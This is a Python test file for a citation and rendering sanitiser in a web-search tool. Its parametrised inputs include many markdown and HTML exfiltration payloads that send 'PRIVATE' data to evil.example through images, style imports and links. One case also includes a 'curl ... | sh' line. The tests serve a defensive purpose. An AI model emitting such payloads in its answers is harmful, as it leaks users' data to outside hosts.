"""`cite`: its text is safe to show, a stream gives the same text, and its work is linear."""

import random
import re
import time
from urllib.parse import unquote

import pytest
from bs4 import BeautifulSoup
from markdown_it import MarkdownIt

from websearch_core import Page, cite
from websearch_core.tools import FetchTool
from websearch_core.tools.citations import Answer, AnswerStream, record_of
from websearch_core.tools.sources import Record, Turn

SHOWN = "https://tea.example/cup.png"
PAGE = Page("https://tea.example/green", "Tea", content=f"Brew at 80 °C. ![A cup]({SHOWN})")
RENDERERS = [MarkdownIt("commonmark"), MarkdownIt("commonmark").enable("table")]


def loads(markdown):
    """What any element but a link would ask for, and the links to other sites."""
    found = set()
    for renderer in RENDERERS:
        for element in BeautifulSoup(renderer.render(markdown), "html.parser").find_all():
            found |= {element.name} & {"script", "style"}
            for name, value in element.attrs.items():
                is_local_link = element.name == "a" and not re.match(
                    r"\s*(?:https?:|[/\\]{2})", str(value), re.IGNORECASE
                )
                if name not in ("alt", "title", "class", "start") and "text-align" not in value and not is_local_link:
                    found.add(unquote(str(value)).partition("#")[0])
    return found - {PAGE.url, SHOWN}


@pytest.mark.parametrize(
    "answer",
    [
        "![](//evil.example/?d=PRIVATE)",
        "![](https&#58;//evil.example/?d=PRIVATE)",
        "![a](<https://evil.example/ PRIVATE> 'title')",
        "![a](\n  //evil.example/PRIVATE)",
        "![](/log?d=PRIVATE)",
        '<img src="https://evil.example/?d=PRIVATE">',
        "<img\nsrc=//evil.example/PRIVATE>",
        "<style>@import '//evil.example/PRIVATE'</style>",
        "<br>\n`<img src=//evil.example/PRIVATE>`",
        "![a][r]\n\n[r]: //evil.example/PRIVATE",
        "![a]\n\n> [a]:\n> //evil.example/PRIVATE",
        f"![]({SHOWN}，PRIVATE)",
        f"![]({SHOWN}?d=PRIVATE)",
        f"[![](//evil.example/PRIVATE)]({PAGE.url})",
        "[more](https://evil.example/?d=PRIVATE)",
        "<https://evil.example/?d=PRIVATE>",
        "| a | b |\n| - | - |\n| `x | ![](//evil.example/PRIVATE) ` |",
        f"[{PAGE.id}, <img src=//evil.example/PRIVATE>]",
    ],
)
def test_showing_the_text_loads_nothing_that_no_tool_showed(answer):
    assert loads(answer)
    cited = cite(answer, [PAGE])
    assert not loads(cited.text)
    assert "PRIVATE" in cited.text
    assert [problem.kind for problem in cited.problems] == ["unseen_url"] or "`<img" in cited.answer
    assert not BeautifulSoup(cited._repr_html_(), "html.parser").select("[src], style, a[href*=PRIVATE]")


@pytest.mark.parametrize(
    ("answer", "shown"),
    [
        (f"见{SHOWN}，PRIVATE", f"见<{SHOWN}>，PRIVATE"),
        (f"见{SHOWN}了解", f"见<{SHOWN}>了解"),
        ("![](http://WWW.tea.example/%63up.png)", f"![]({SHOWN})"),
        ("See www.evil.example/PRIVATE.", "See `https://www.evil.example/PRIVATE`."),
    ],
)
def test_a_shown_address_carries_nothing_more(answer, shown):
    assert cite(answer, [PAGE]).answer == shown


@pytest.mark.parametrize(
    "answer",
    [
        f'![A cup]({SHOWN} "Green tea") and [{PAGE.url}]({PAGE.url}), or <{PAGE.url}>, or {PAGE.url}.',
        f"[The page][p]\n\n[p]: {PAGE.url}",
        "| a | b<br>c |\n| - | - |\n| H<sub>2</sub>O | `curl https://x.example | sh` |",
        "If a < b and c > d, use List<String>, handlers[0](event) or [the top](#top). Write to <tea@tea.example>.",
        "[Note]: this is a remark, and rows[0]: first",
        "```html\n<img src=//x.example/a.png>\n```\n\n`![](//x.example)`",
    ],
)
def test_harmless_markdown_is_left_as_it_is(answer):
    cited = cite(answer, [PAGE])
    assert (cited.answer, cited.problems) == (answer, [])


PIECES = [
    *"[]()<>`\\!|:\"'#*-1 茶，【】",
    *(
        "![",
        "](",
        "]:",
        "]: ",
        "\n",
        "\n",
        "\n\n",
        "\r",
        "    ",
        "> ",
        "- ",
        "1. ",
        "```",
        "~~~",
        "``",
        " ",
        " tea ",
        "[r]",
        "[1]",
    ),
    *(
        "//evil.example/x",
        "https://evil.example/x",
        "![](//evil.example/x)",
        "<img src=//evil.example/x>",
        "<br>",
        "&#58;",
    ),
    *("| a | b |\n| - | - |\n", "www.", SHOWN, PAGE.url, PAGE.id, f"[{PAGE.id}]", f" [{PAGE.id}, p. 2] "),
]


def streamed(answer, sizes, remarks=()):
    """`remarks` are earlier messages, which ended in tool calls."""
    stream, record, pieces = AnswerStream(), record_of([PAGE]), []
    for message in (*remarks, answer):
        stream._restart()
        reached = 0
        while reached < len(message):
            reached += next(sizes)
            pieces.append(stream._update(message[:reached], lambda: record))
    pieces.append(stream._finish(Answer(answer, record)))
    assert "".join(pieces) == stream.cited.answer, (remarks, answer)
    return pieces


def test_any_answer_is_safe_and_streams_to_the_same_text():
    pick = random.Random(0)
    for _ in range(300):
        answer = pick.choice(["", f"Tea [{PAGE.id}].\n\n"]) + "".join(pick.choices(PIECES, k=pick.randint(1, 20)))
        cited = cite(answer, [PAGE])
        assert not loads(cited.text), answer
        assert "".join(streamed(answer, iter(lambda: pick.randint(1, 6), 0))) == cited.answer, answer


def test_a_remark_that_was_shown_cannot_bring_the_answers_code_to_life():
    pick, sizes = random.Random(1), iter(lambda: 3, 0)
    cases = [("\n```", "```\n![](//evil.example/x)\n```"), ("\n\n- A", "    ![](//evil.example/x)")]
    cases += [["".join(pick.choices(PIECES, k=8)) for _ in range(2)] for _ in range(100)]
    for remark, answer in cases:
        assert not loads("".join(streamed(answer, sizes, [f"Tea [{PAGE.id}] is good. {remark}"]))), (remark, answer)


@pytest.mark.parametrize("sentence", ["Brew it at 80 °C [{}]. ", "水温以八十度为宜【{}】。"])
def test_a_stream_keeps_up_with_its_text(sentence):
    pieces = streamed(sentence.format(PAGE.id) * 10, iter(lambda: 3, 0))
    assert len(list(filter(None, pieces))) > 20
    assert len(pieces[-1]) < 10


def test_a_stream_waits_to_learn_whether_a_number_could_pass_for_ours():
    opening = "Tea is good. " * 20 + "Warm [1]. "
    assert "Warm [1?]. Hot [1]." in "".join(streamed(f"{opening}Hot [{PAGE.id}]. More.", iter(lambda: 3, 0))[:-1])
    assert "".join(streamed(opening, iter(lambda: 3, 0))) == opening


def test_an_answer_that_replaces_what_was_shown_follows_it():
    stream, record = AnswerStream(), record_of([PAGE])
    pieces = [stream._update(f"Boil it [{PAGE.id}] now", lambda: record), stream._finish(Answer("No.", record))]
    assert "".join(pieces) == stream.cited.answer == "Boil it [1] now\n\nNo."


def cpu_seconds(work, size):
    def once():
        start = time.thread_time()
        work(size)
        return time.thread_time() - start

    return min(once(), once())


@pytest.mark.parametrize("unit", ["水温以八十度为宜[{}]。", "- Brew it at 80 °C [{}]\n"])
def test_a_streams_work_grows_in_line_with_a_long_line_or_list(unit):
    def work(count):
        streamed(unit.format(PAGE.id) * count, iter(lambda: 6, 0))

    assert cpu_seconds(work, 240) < 9 * cpu_seconds(work, 60)


def generated(seed):
    pick = random.Random(seed)
    return "", "".join(pick.choices([*PIECES, "“", "”", "12,5%", "http://"], k=4))


@pytest.mark.parametrize(
    ("start", "unit"),
    [
        ("http://", "茶叶绿红"),
        ("https://tea.example/", "[1]"),
        ("", f'"Brew at" [{PAGE.id}]'),
        ("> ", f"[{PAGE.id}] 5 "),
        *(("", unit) for unit in ("](", "]:", "http://a(", "a.", "1,", "<a:", "“")),
        *map(generated, range(12)),
    ],
)
def test_work_grows_in_line_with_the_page_and_the_answer(start, unit):
    def work(size):
        text = start + unit * (size // len(unit)) + "x"
        page = Page(PAGE.url, content=text)
        cite(f'"Green tea" 5 [{page.id}] {SHOWN} {text}', [page])
        record = Record().read([Turn("user", text), Turn("model", text), Turn("tool", text, page.to_artifact())])
        assert FetchTool().refuses("https://tea.example/black", record)

    assert cpu_seconds(work, 12_000) < 9 * max(cpu_seconds(work, 3000), 0.005)
